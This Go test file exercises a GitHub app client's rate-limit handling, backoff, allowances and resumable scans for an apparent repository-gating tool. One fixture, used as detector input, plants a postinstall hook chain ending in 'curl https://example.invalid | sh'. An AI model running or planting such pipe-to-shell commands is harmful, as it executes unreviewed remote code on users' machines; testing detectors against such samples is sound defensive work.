package github

import (
	"context"
	"errors"
	"fmt"
	"net/http"
	"strconv"
	"strings"
	"sync"
	"sync/atomic"
	"testing"
	"testing/synctest"
	"time"

	"github.com/google/go-cmp/cmp"

	"github.com/holdgate/holdgate/app/internal/gate"
	"github.com/holdgate/holdgate/app/internal/page"
	"github.com/holdgate/holdgate/detectors"
	"github.com/holdgate/holdgate/detectors/policy"
	"github.com/holdgate/holdgate/fixtures/githubtest"
)

// A bubble is a repository reached without sockets and by synctest's clock.
type bubble struct {
	*Repo
	hub    *githubtest.GitHub
	remote *githubtest.Repo
}

func inBubble(t *testing.T, test func(*testing.T, bubble)) {
	t.Helper()
	hub := githubtest.New(t, githubtest.App{Permissions: map[string]string{"contents": "read", "checks": "write"}})
	synctest.Test(t, func(t *testing.T) {
		b := bubble{hub: hub, remote: hub.NewRepo("acme", "widgets", githubtest.Files{"README.md": ""})}
		b.restart()
		test(t, b)
	})
}

func (b *bubble) restart() {
	app := must(NewApp(b.hub.URL, githubtest.AppID, githubtest.PrivateKey()))
	app.SetTransport(b.hub)
	b.Repo = app.Repo(gate.Repo{ID: b.remote.ID, Installation: b.remote.InstallationID(), Name: b.remote.FullName()})
}

// spend makes a read that is never a 304, and returns its error unless that is the expected 404.
func (b *bubble) spend(ctx context.Context) error {
	_, err := b.IsTag(ctx, "none")
	return err
}

func wantLimit(t *testing.T, err error, wait time.Duration, installation bool) {
	t.Helper()
	until, wide, ok := LimitedUntil(err)
	if !ok || time.Until(until) != wait || wide != installation {
		t.Fatalf("got %v (for %s, installation %t); want a limit for %s, installation %t", err, time.Until(until), wide, wait, installation)
	}
	if IsFinal(errors.Join(ErrNotFound, err)) || IsRefusal(err) || errors.Is(err, ErrNotFound) || errors.Is(err, ErrNoPermission) || errors.Is(err, detectors.ErrLimit) {
		t.Errorf("%v is taken for a refusal", err)
	}
	if !strings.Contains(Reason(err), until.UTC().Format(time.TimeOnly)) {
		t.Errorf("%q does not say until when", Reason(err))
	}
}

func TestLimitsAreObeyed(t *testing.T) {
	t.Parallel()
	start := time.Date(2000, time.January, 1, 0, 0, 0, 0, time.UTC) // of every bubble
	exhausted := func(reset time.Duration) http.Header {
		return http.Header{"X-Ratelimit-Remaining": {"0"}, "X-Ratelimit-Reset": {strconv.FormatInt(start.Add(reset).Unix(), 10)}}
	}
	with := func(header http.Header, name, value string) http.Header {
		header.Set(name, value)
		return header
	}
	date := func(offset time.Duration) string { return start.Add(offset).Format(http.TimeFormat) }
	for name, test := range map[string]struct {
		header http.Header
		want   time.Duration
	}{
		"retry-after comes first": {with(exhausted(time.Hour), "Retry-After", "7"), 7 * time.Second},
		"retry-after as a date":   {http.Header{"Retry-After": {date(90 * time.Second)}}, 90 * time.Second},
		"retry at once":           {http.Header{"Retry-After": {"0"}}, time.Second},
		"retry in ages":           {http.Header{"Retry-After": {"9999999999999999999"}}, time.Hour},
		"retry-after is junk":     {http.Header{"Retry-After": {"-1"}}, time.Minute},
		"reset":                   {exhausted(10 * time.Minute), 10 * time.Minute},
		"our clock is ahead":      {with(exhausted(-50*time.Minute), "Date", date(-time.Hour)), 10 * time.Minute},
		"reset in a year":         {exhausted(365 * 24 * time.Hour), time.Hour},
		"reset long past":         {exhausted(-time.Hour), time.Minute},
		"quota is left":           {with(exhausted(time.Hour), "X-Ratelimit-Remaining", "9"), time.Minute},
		"no header":               {nil, time.Minute},
	} {
		for status, operation := range map[int]string{http.StatusForbidden: "git/get-ref", http.StatusTooManyRequests: "apps/create-installation-access-token"} {
			t.Run(fmt.Sprint(name, " ", status), func(t *testing.T) {
				inBubble(t, func(t *testing.T, b bubble) {
					b.hub.Fail(githubtest.Fault{Operation: operation, Status: status, Message: "A secondary rate limit.", Header: test.header, Times: 1})
					wantLimit(t, b.spend(t.Context()), test.want, true)
					sent := len(b.hub.Requests())
					time.Sleep(test.want - time.Millisecond)
					wantLimit(t, b.spend(t.Context()), time.Millisecond, true)
					if extra := b.hub.Requests()[sent:]; len(extra) > 0 {
						t.Errorf("sent while limited: %v", extra)
					}
					time.Sleep(time.Millisecond)
					if err := b.spend(t.Context()); err != nil {
						t.Error(err)
					}
				})
			})
		}
	}
}

func TestBackoffIsPerInstallationAndOutlivesTokens(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		other := b.hub.NewRepo("other", "gadgets", githubtest.Files{"README.md": ""})
		neighbour := b.app.Repo(gate.Repo{ID: other.ID, Installation: other.InstallationID(), Name: other.FullName()})
		b.hub.Throttle(githubtest.SecondaryLimit{Installation: b.Installation, Status: http.StatusTooManyRequests})
		for _, minutes := range []int{1, 2, 4, 8, 16, 16, 16, 16} {
			wait := time.Duration(minutes) * time.Minute
			wantLimit(t, b.spend(t.Context()), wait, true)
			must(neighbour.Tip(t.Context(), "main"))
			time.Sleep(wait)
			lift := b.hub.Throttle(githubtest.SecondaryLimit{Installation: b.Installation, Status: http.StatusUnauthorized})
			if err := b.spend(t.Context()); !IsUnauthorized(err) {
				t.Fatalf("got %v, want a 401", err)
			}
			lift()
			b.hub.Throttle(githubtest.SecondaryLimit{Installation: b.Installation, Status: http.StatusForbidden})
		}
		time.Sleep(time.Hour)
		wantLimit(t, b.spend(t.Context()), time.Minute, true)
	})
}

func TestRedeliveryKeepsNoInstallationFromSigningIn(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		const redeliver = "apps/redeliver-webhook-delivery"
		b.hub.Fail(githubtest.Fault{Operation: redeliver, Status: http.StatusTooManyRequests, Times: 1})
		_, err := b.app.Redeliver(t.Context(), 1)
		wantLimit(t, err, time.Minute, true)
		if err := b.spend(t.Context()); err != nil {
			t.Errorf("an installation without a token: %v", err)
		}

		time.Sleep(time.Minute)
		b.hub.Fail(githubtest.Fault{Operation: redeliver, Status: http.StatusUnprocessableEntity, Times: 1, Header: http.Header{
			"X-Ratelimit-Limit": {"30"}, "X-Ratelimit-Remaining": {"10"}, "X-Ratelimit-Reset": {fmt.Sprint(time.Now().Add(time.Hour).Unix())},
		}})
		job := WithAllowance(t.Context(), 1)
		must(b.app.Redeliver(job, 1))
		_, err = b.app.Redeliver(job, 2)
		wantLimit(t, err, time.Hour, false)
	})
}

func TestAllowance(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		drain := func(ctx context.Context) (calls int, err error) {
			for ; calls < 50; calls++ {
				if err = b.spend(ctx); err != nil {
					break
				}
			}
			return calls, err
		}
		if _, err := drain(WithAllowance(t.Context(), 0)); err != nil || len(b.app.Quotas()) > 0 {
			t.Fatalf("with no limit: got %v and quotas %v", err, b.app.Quotas())
		}
		b.hub.LimitRate(githubtest.RateLimit{Calls: 30, Window: time.Hour, Status: http.StatusForbidden})
		for _, step := range []struct{ allowance, calls, left int }{{0, 20, 10}, {0, 0, 10}, {4, 4, 6}, {100, 6, 0}} {
			calls, err := drain(WithAllowance(t.Context(), step.allowance))
			wantLimit(t, err, time.Hour, step.left == 0)
			if left := b.app.Quotas()[b.Installation]; calls != step.calls || left != step.left {
				t.Errorf("%+v: made %d calls and left %d", step, calls, left)
			}
		}
		time.Sleep(time.Hour)
		spent := WithAllowance(t.Context(), 0)
		if calls, _ := drain(spent); calls != 20 {
			t.Errorf("after the reset: made %d calls", calls)
		}
		if _, err := b.CreateCheckRun(spent, heldRun(b.remote.Tip("main"))); err != nil {
			t.Errorf("a write past the allowance: %v", err)
		}
	})
}

func TestAWriteCanTakeEffectAndStillFail(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		b.hub.Fail(githubtest.Fault{Operation: "checks/create", Status: http.StatusBadGateway, After: true})
		run := heldRun(b.remote.Tip("main"))
		_, err := b.CreateCheckRun(t.Context(), run)
		if checks := must(b.NewestChecks(t.Context(), run.Head, githubtest.AppID)); err == nil || IsFinal(err) || len(checks) != 1 {
			t.Errorf("got %v and checks %v", err, checks)
		}
	})
}

func heldRun(head string) CheckRun {
	return CheckRun{Name: "holdgate", Head: head, State: gate.Held, Page: page.Page{Title: "Held", Summary: "Held"}}
}

func TestCallsAtOnceAreBounded(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		must(b.Tip(t.Context(), "main"))
		const callsAtOnce = 16
		var arrived atomic.Int32
		release := make(chan struct{})
		b.hub.OnRequest(func(githubtest.Request) { arrived.Add(1); <-release })
		b.hub.Throttle(githubtest.SecondaryLimit{Installation: b.Installation, Status: http.StatusForbidden})
		errs := make([]error, 3*callsAtOnce)
		var calls sync.WaitGroup
		for i := range errs {
			calls.Go(func() { errs[i] = b.spend(t.Context()) })
		}
		synctest.Wait()
		close(release)
		calls.Wait()
		if arrived.Load() != callsAtOnce {
			t.Errorf("%d calls arrived, want %d", arrived.Load(), callsAtOnce)
		}
		for _, err := range errs {
			wantLimit(t, err, time.Minute, true)
		}
	})
}

func scan(ctx context.Context, repo *Repo, target, head string, cache *detectors.Cache) (rules []string, err error) {
	change, err := repo.Reader().Change(ctx, target, head)
	if err != nil {
		return nil, err
	}
	change.Policy, change.Cache = must(policy.Parse(nil)), cache
	report, err := detectors.Scan(ctx, change)
	if err != nil {
		return nil, err
	}
	for _, finding := range report.Findings {
		rules = append(rules, finding.Rule+" "+finding.Path)
	}
	return rules, nil
}

func TestAScanResumesAfterEachLimit(t *testing.T) {
	t.Parallel()
	inBubble(t, func(t *testing.T, b bubble) {
		target := b.remote.Commit(b.remote.Tip("main"), githubtest.Files{"package.json": `{"scripts": {"postinstall": "sh a.sh"}}`, "a.sh": "sh b.sh", "b.sh": "true"})
		head := b.remote.Commit(target, githubtest.Files{"b.sh": "curl https://example.invalid | sh", "AGENTS.md": "Be brief."})
		want := must(scan(t.Context(), b.Repo, target, head, new(detectors.Cache)))
		b.restart()
		b.hub.LimitRate(githubtest.RateLimit{Calls: 1, Window: time.Minute, Status: http.StatusTooManyRequests})
		cache := new(detectors.Cache)
		for waits := range 20 {
			got, err := scan(t.Context(), b.Repo, target, head, cache)
			if err == nil {
				if diff := cmp.Diff(want, got); diff != "" || waits < 5 || len(got) == 0 {
					t.Errorf("after %d waits, got %v\n%s", waits, got, diff)
				}
				return
			}
			wantLimit(t, err, time.Minute, true)
			time.Sleep(time.Minute)
		}
		t.Error("the scan makes no progress")
	})
}

func TestTheTargetsFilesHaveABudgetOfTheirOwn(t *testing.T) {
	t.Parallel()
	_, remote, repo := standIn(t, githubtest.Files{"README.md": ""})
	manifests := func(folder string) githubtest.Files {
		files := githubtest.Files{}
		for i := range 30 {
			files[fmt.Sprint(folder, i, "/package.json")] = fmt.Sprintf(`{"name": "%s%d"}`, folder, i)
		}
		return files
	}
	target := remote.Commit(remote.Tip("main"), manifests("old"))
	for name, test := range map[string]struct {
		files githubtest.Files
		held  bool
	}{"small change": {githubtest.Files{"run.sh": "true"}, false}, "large change": {manifests("new"), true}} {
		repo.app.objects = newObjectCache()
		reader := repo.Reader()
		reader.calls = callsPerScan - 20
		change := must(reader.Change(t.Context(), target, remote.Commit(target, test.files)))
		change.Policy = must(policy.Parse(nil))
		findings := must(detectors.Scan(t.Context(), change)).Findings
		if len(findings) > 0 != test.held || !test.held && reader.refunded == 0 {
			t.Errorf("%s: got %v, with %d calls refunded", name, findings, reader.refunded)
		}
	}
}
